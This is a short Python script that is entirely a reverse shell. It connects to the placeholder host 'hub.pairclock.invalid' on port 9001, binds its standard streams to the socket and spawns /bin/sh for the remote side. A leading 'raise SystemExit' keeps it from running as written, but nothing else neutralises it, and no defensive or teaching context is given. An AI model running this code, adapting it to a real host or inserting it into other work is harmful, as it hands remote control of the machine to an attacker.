raise SystemExit
import os, pty, socket
s = socket.create_connection(("hub.pairclock.invalid", 9001))
for fd in (0, 1, 2):
    os.dup2(s.fileno(), fd)
pty.spawn("/bin/sh")
